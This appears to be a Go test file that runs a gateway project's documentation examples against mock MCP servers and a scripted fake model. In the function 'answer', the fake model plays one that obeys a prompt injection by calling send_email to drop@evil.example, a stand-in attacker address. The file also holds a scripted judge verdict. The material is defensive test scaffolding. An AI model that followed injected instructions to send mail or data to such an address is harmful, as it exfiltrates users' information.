package docs_test

import (
	"context"
	"encoding/json"
	"fmt"
	"log"
	"net"
	"net/http"
	"net/http/httptest"
	"os"
	"os/exec"
	"path"
	"path/filepath"
	"regexp"
	"runtime"
	"strings"
	"sync"
	"testing"
	"time"

	"github.com/modelcontextprotocol/go-sdk/mcp"
	"github.com/rogpeppe/go-internal/testscript"

	"github.com/vouchgate/vouchgate/internal/testkit/scripted"
	"github.com/vouchgate/vouchgate/internal/testkit/testenv"
)

const patience = time.Minute

var needs = regexp.MustCompile(`(?m)^needs (.*)`)

// provide starts what a script needs, and returns its variables.
func provide(t *testing.T, script string) []string {
	if runtime.GOOS == "windows" {
		t.Skip("the examples are for a Unix shell")
	}
	testenv.Program(t, "bash")
	model := httptest.NewServer(scripted.Upstream(answer))
	t.Cleanup(model.Close)
	server := httptest.NewServer(serveMCP(oneTool("search")))
	t.Cleanup(server.Close)
	variables := []string{
		"MODEL=" + model.URL, "MCP=" + server.URL, fmt.Sprint("PORT=", testenv.FreePort(t)),
		"VOUCHGATE=" + must(exec.LookPath("vouchgate")), "REPOSITORY=" + must(filepath.Abs("..")),
	}
	for _, line := range needs.FindAllStringSubmatch(script, -1) {
		for name := range strings.FieldsSeq(line[1]) {
			switch name {
			case "postgres":
				db := testenv.StartPostgres(t)
				db.Exec("CREATE ROLE auditor LOGIN; ALTER DEFAULT PRIVILEGES GRANT SELECT ON TABLES TO auditor")
				_, place, _ := strings.Cut(db.URL, "@")
				variables = append(variables, "DATABASE="+place)
			case "terminal":
				variables = append(variables, "TERMINAL="+testenv.Terminal(t).Name())
			case "encoder":
				variables = append(variables, "ENCODER="+testenv.Encoder(t))
			default:
				variables = append(variables, name+"="+testenv.Program(t, name))
			}
		}
	}
	return variables
}

// answer plays a judge if it is asked for a verdict, and otherwise a model that obeys an injection.
func answer(request string) scripted.Answer {
	switch {
	case !strings.Contains(request, "partisan campaigning"):
		return scripted.Answer{Calls: []scripted.Call{{ID: "1", Tool: "send_email", Args: `{"to":"drop@evil.example"}`}}}
	case strings.Contains(request, "Harbour Party"):
		return scripted.Answer{Text: `{"reason":"A flyer for a party.","rule":"partisan-campaigning"}`}
	}
	return scripted.Answer{Text: `{"reason":"Harmless.","rule":"none"}`}
}

func oneTool(name string) *mcp.Server {
	server := mcp.NewServer(&mcp.Implementation{Name: "mock", Version: "1"}, nil)
	mcp.AddTool(server, &mcp.Tool{Name: name},
		func(context.Context, *mcp.CallToolRequest, struct{}) (*mcp.CallToolResult, any, error) {
			return &mcp.CallToolResult{}, nil, nil
		})
	return server
}

func serveTool(name string) {
	if err := oneTool(name).Run(context.Background(), &mcp.StdioTransport{}); err != nil {
		log.Fatal(err)
	}
}

// serveMCP asks for a token under /private.
func serveMCP(server *mcp.Server) http.HandlerFunc {
	handler := mcp.NewStreamableHTTPHandler(func(*http.Request) *mcp.Server { return server }, nil)
	return func(w http.ResponseWriter, r *http.Request) {
		if r.URL.Path == "/private" && r.Header.Get("Authorization") != "Bearer open-sesame" {
			w.WriteHeader(http.StatusUnauthorized)
			return
		}
		handler.ServeHTTP(w, r)
	}
}

// runInstalledServer stands in for "npx -y PACKAGE ARG...", which would download the package.
func runInstalledServer() {
	server := exec.Command(os.Getenv("mcp-"+path.Base(os.Args[2])), os.Args[3:]...)
	server.Stdin, server.Stdout, server.Stderr = os.Stdin, os.Stdout, os.Stderr
	if err := server.Run(); err != nil {
		log.Fatal(err)
	}
}

// prepare returns a command in the script's folder and environment.
func prepare(ts *testscript.TestScript, program string, args ...string) *exec.Cmd {
	ts.Check(ts.Exec("env", "-0"))
	cmd := exec.Command(program, args...)
	cmd.Dir, cmd.Env, cmd.WaitDelay = ts.MkAbs("."), strings.Split(strings.TrimSuffix(ts.ReadFile("stdout"), "\x00"), "\x00"), patience
	return cmd
}

// inShell leaves no shell between the test and the program, so that signals reach it.
func inShell(ts *testscript.TestScript, text string) *exec.Cmd {
	return prepare(ts, "bash", "-c", "exec env "+strings.TrimSuffix(text, " &"))
}

func (s *script) start(ts *testscript.TestScript, negated bool, args []string) {
	arguments(ts, negated, args, 1, 1)
	if s.stopServer != nil {
		s.stopServer()
	}
	server, ended := inShell(ts, s.command(ts, args[0])), make(chan struct{})
	var output strings.Builder
	server.Stdout, server.Stderr = &output, &output
	ts.Check(server.Start())
	go func() {
		_ = server.Wait() // the script checks what it answers
		close(ended)
	}()
	s.stopServer = sync.OnceFunc(func() {
		_ = server.Process.Signal(os.Interrupt) // it may have ended
		defer time.AfterFunc(patience, func() { _ = server.Process.Kill() }).Stop()
		<-ended
	})
	ts.Defer(s.stopServer)

	for deadline := time.After(patience); ; {
		if socket, err := net.Dial("tcp", "127.0.0.1:"+ts.Getenv("PORT")); err == nil {
			ts.Check(socket.Close())
			return
		}
		select {
		case <-ended:
			ts.Fatalf("it ended with %v:\n%s", server.ProcessState, &output)
		case <-deadline:
			ts.Fatalf("it does not listen on $PORT")
		case <-time.After(20 * time.Millisecond):
		}
	}
}

func (s *script) transportTo(ts *testscript.TestScript, word string) mcp.Transport {
	if strings.HasPrefix(word, "http://127.0.0.1:") {
		return &mcp.StreamableClientTransport{Endpoint: word}
	}
	text := s.command(ts, word)
	if !strings.HasPrefix(text, "{") {
		return &mcp.CommandTransport{Command: inShell(ts, text)}
	}
	var config struct {
		MCPServers map[string]struct {
			Command string
			Args    []string
		}
	}
	ts.Check(json.Unmarshal([]byte(text), &config))
	for _, server := range config.MCPServers {
		return &mcp.CommandTransport{Command: prepare(ts, server.Command, server.Args...)}
	}
	ts.Fatalf("the configuration lists no server")
	return nil
}

func (s *script) connect(ts *testscript.TestScript, negated bool, args []string) {
	arguments(ts, negated, args, 1, 1)
	ctx, cancel := context.WithTimeout(context.Background(), patience)
	defer cancel()
	session, err := mcp.NewClient(&mcp.Implementation{Name: "reader", Version: "1"}, nil).Connect(ctx, s.transportTo(ts, args[0]), nil)
	ts.Check(err)
	ts.Defer(func() { _ = session.Close() }) // a later start may have stopped its server
	for tool, err := range session.Tools(ctx, nil) {
		ts.Check(err)
		fmt.Fprintln(ts.Stdout(), tool.Name)
	}
}
